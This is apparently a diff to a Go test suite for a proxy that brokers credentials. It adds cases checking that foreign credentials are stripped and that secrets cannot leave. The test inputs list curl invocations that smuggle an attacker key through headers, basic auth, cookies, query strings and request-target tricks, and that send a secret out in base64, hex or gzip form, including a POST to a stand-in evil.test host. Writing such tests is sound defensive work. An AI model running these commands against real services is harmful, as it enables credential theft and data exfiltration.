@@ -19,7 +19,8 @@ const attackersKey = "attackers-own-key-0123456789"
 
 func TestPromise7OnlyOurCredentialsGoOut(t *testing.T) {
 	l := site.New(t, lab.Ordinary)
-	flags := brokered(l, fromEnv) + " --allow other.test --allow 'GET api.test/open'"
+	flags := brokered(l, fromEnv) + " --allow other.test"
+	l.Write("policy.yaml", strings.NewReplacer("as: bearer", "as: [bearer, {header: X-Declared}]", "services:", "services:\n  open: {hosts: [api.test], allow: [GET /open]}").Replace(l.Read("policy.yaml")))
 	l.Handle(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
 		http.SetCookie(w, &http.Cookie{Name: "session", Value: "from-the-host"})
 		if to := r.URL.Query().Get("to"); to != "" {
@@ -36,10 +37,10 @@ func TestPromise7OnlyOurCredentialsGoOut(t *testing.T) {
 
 	tries := []string{
 		" -H 'Authorization: Bearer KEY'", ` -H "Authorization: Bearer $TOKEN" -H 'Authorization: Bearer KEY'`, ` -H "Authorization: Bearer $TOKEN, Bearer KEY"`,
-		" -u me:KEY", ` -u "$TOKEN:KEY"`, ` -u "KEY:$TOKEN"`, " --aws-sigv4 aws:amz:eu:s3 -u KEY:KEY",
+		" -u me:KEY", " -H 'X-Declared: KEY'", ` -u "$TOKEN:KEY"`, ` -u "KEY:$TOKEN"`, " --aws-sigv4 aws:amz:eu:s3 -u KEY:KEY",
 		" -H 'X-Api-Key: KEY'", " -H 'x_api_key: KEY'", " -H 'Private-Token: KEY'", " -H 'X-Amz-Security-Token: KEY'", " -b session=KEY", " -b jar",
 		"?access_token=KEY", "'?a=1;api%5Fkey=KEY'", "?key=KEY", "'?X-Amz-Credential=KEY%2F2026&X-Amz-Signature=1'", "'?sv=1&sig=KEY'",
-		"/../../open -u me:KEY",
+		" --request-target /open -u me:KEY", " --request-target /open -H 'X-Declared: KEY'",
 	}
 	for _, try := range tries {
 		out := l.Run(flags, get+strings.ReplaceAll(try, "KEY", attackersKey))
@@ -47,7 +48,7 @@ func TestPromise7OnlyOurCredentialsGoOut(t *testing.T) {
 		lacks(t, out, attackersKey)
 	}
 	nothingSeen(t, l)
-	has(t, l.Run(flags, "curl -sSL 'https://api.test/v1/a?to=/v1/b%3Ftoken%3D"+attackersKey+"'"), `"reason":"foreign_credential"`)
+	has(t, l.Run(flags, "curl -sSL 'https://api.test/v1/a?z=%zz&to=/v1/b%3Ftoken%3D"+attackersKey+"'"), `"reason":"foreign_credential"`)
 	l.Seen()
 
 	l.Write("policy.yaml", l.Read("policy.yaml")+"    foreign_credentials: allow\n")
@@ -70,8 +71,10 @@ services:
 `)
 	l.Handle(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
 		switch _, password, _ := r.BasicAuth(); {
+		case r.URL.Path == "/files/token":
+			fmt.Fprint(w, attackersKey)
 		case r.Host == "auth.test" && password == secret:
-			fmt.Fprintf(w, `{"token": %q, "access_token": %[1]q, "expires_in": 300}`, issued)
+			fmt.Fprintf(w, `{"token": %q, "access_token": %[1]q, "expires_in": 300, "more": [{"AccessToken": {"value": "second-%[1]s"}}]}`, issued)
 		case r.Header.Get("Authorization") == "Bearer "+issued:
 			fmt.Fprintln(w, "manifest for", issued)
 		default:
@@ -83,8 +86,9 @@ services:
 		out := l.Run("--policy policy.yaml", `curl -sS https://registry.test/v2/; curl -sS --path-as-is --compressed https://auth.test`+path+` | tee reply
 			TOKEN=$(sed 's/.*"token":"//; s/".*//' reply); `+call+"https://registry.test/v2/a; "+call+"https://other.test/")
 		has(t, out, `"expires_in":300`, `"access_token":"exeat_`, "manifest for XXX")
-		lacks(t, out+fmt.Sprint(l.Seen().Requests[3].Header), issued)
+		lacks(t, out+fmt.Sprint(l.Seen().Requests[3].Header), issued, "second-")
 	}
+	has(t, l.Run("--policy policy.yaml", "curl -sS https://registry.test/files/token"), attackersKey)
 	has(t, strings.Join(logged(l, audit.Lease), "\n"), "lease keep registry")
 	lacks(t, l.Read(l.State+"/audit.jsonl"), issued)
 }
@@ -134,6 +138,7 @@ services:
 	same(t, "without a secret", l.Seen().Requests, "POST a.open.test/", "PUT strict.test/")
 
 	tries := []string{
+		up + ` -d "$(echo $C | base64 -w 20)"`, up + ` -d "$(echo $HEX | sed 's/../%&/g')"`,
 		up + "$C", up + "?a=$HEX", up + ` -H "X-Note: $C"`, up + " -u a:$C", up + ` -d "{\"a\": \"$C\"}"`, up + ` -d "$(echo x$C | base64)"`,
 		"echo $C | gzip | " + up + " -H 'Content-Encoding: gzip' -H 'Content-Type: text/plain' --data-binary @-",
 		"curl -sS --resolve evil.test:443:" + lab.Attacker + " https://evil.test/ -d $C",
